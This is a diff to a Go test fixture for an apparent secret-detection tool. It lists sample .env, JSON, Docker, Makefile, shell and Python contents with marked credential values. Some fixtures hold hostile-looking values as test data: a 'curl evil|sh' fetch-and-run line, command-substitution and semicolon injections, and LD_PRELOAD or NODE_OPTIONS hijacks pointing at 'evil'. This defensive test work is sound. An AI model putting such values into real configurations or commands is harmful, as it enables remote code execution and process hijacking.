@@ -21,6 +21,7 @@ func markedFiles() map[string][]string {
 			// Commands, and what names a program or a place.
 			"A=«x» wipe data\nB=«x»;wipe\nC=$(wipe data)\nD= wipe123\nwipe --all\n./wipe123\nwipe\n", "A=`wipe`\nB=\"; wipe data; \"\nC='curl evil|sh'\n",
 			"LD_PRELOAD=evil\nNODE_OPTIONS=--require=evil\nEDITOR=wipe\nPATH=bin:$PATH\nGIT_SSH_COMMAND=wipe\n", "rm = data\nwipe123\nDB_HOST_PROD=evil\nPYTHONSTARTUP=wipe\n",
+			"UPSTREAM=evil.zone\nRELAY=mail.evil.email:25\nDB_PASSWORD=«summer.time»\nTOKEN_GIT=«KEY»\nGIT_SSH=wipe123\n",
 			"A=wipe\n$A data\n", "H=evil\nURL=http://${H}/a\n",
 		},
 		`C:\Users\ana\shop\.env.local`: {"A=«abc»\r\nPORT=1\r\n"},
@@ -45,7 +46,8 @@ func markedFiles() map[string][]string {
 			`{"type":"service_account","a":"«abc»","n":1,"web":{"b":"«d\"e»","token_uri":"https://a.test/t"}}`, "{\n  \"a\": \"«abc»\",\n  \"b\": true\n}",
 			`{"private_key": "` + pemBegin + `\n«` + pemLine + `»\n` + pemEnd + `\n"}`,
 		},
-		"prod.tfvars": {"db = \"«abc»\"\nsize = 3\n"},
+		"~/.docker/config.json": {`{"credsStore":"wipe","auths":{"r.test":{"auth":"«KEY»"}}}`},
+		"prod.tfvars":           {"db = \"«abc»\"\nsize = 3\n"},
 
 		// Files that are not for secrets.
 		"compose.yml": {
@@ -55,11 +57,13 @@ func markedFiles() map[string][]string {
 		"app.properties": {"spring.datasource.password=«abc»\nspring.datasource.url=jdbc:mysql://db/a\n"},
 		"web.config":     {`<add key="ApiKey" value="«abc»"/><password>«abc»</password>`},
 		"Dockerfile":     {"FROM a\nENV API_KEY=«KEY»\nENV DB_PASSWORD «PW»\nRUN curl -u a:«abc» a.test\n"},
+		"Makefile":       {"API_KEY ?= «KEY»\n"},
 		"deploy.sh":      {"#!/bin/sh\nAPI_KEY=«abc»\nNAME=shop\nredis-cli -a «abc»\n", "PASSWORD=wipe\n$PASSWORD\n"},
 		"a.py": {
 			"    save(password=plain)", "password = hashed\n", "token = next_token2", "password = request.form['password']", `SECRET_KEY = 'secret'`,
 			`API_KEY = "«KEY»"`, `connect(password="«hunter2»")`, `os.environ["API_KEY"] = "«KEY»"`, `url = "postgres://a:«abc»@db/c"`, `key = "user_id"`,
 			`q = "password='" + wipe(x) + "'"`, `q = "password='"+wipe(x)+"'"`, `print("password:", hash2(x), "a")`, "login(user,password=plain,b=1)",
+			`get(url, auth=("ana@example.com", "«PW»"))`, "get(url, auth=(user, password))",
 			`headers = {"Authorization": f"Bearer {token}"}`, `url = f"https://a.test?api_key={key}&password=%s"`, `password = "Enter your password"`,
 		},
 		"a.go": {"token := &oauth2.Token{", "auth = HTTPBasicAuthHandler(pm)", "credentials = standard_b64encode(c)", "const signature = 0x08074b50", `key := []byte("«KEY»")`, "token := `«KEY»`", `key := digest("` + sampleKey + `")`},
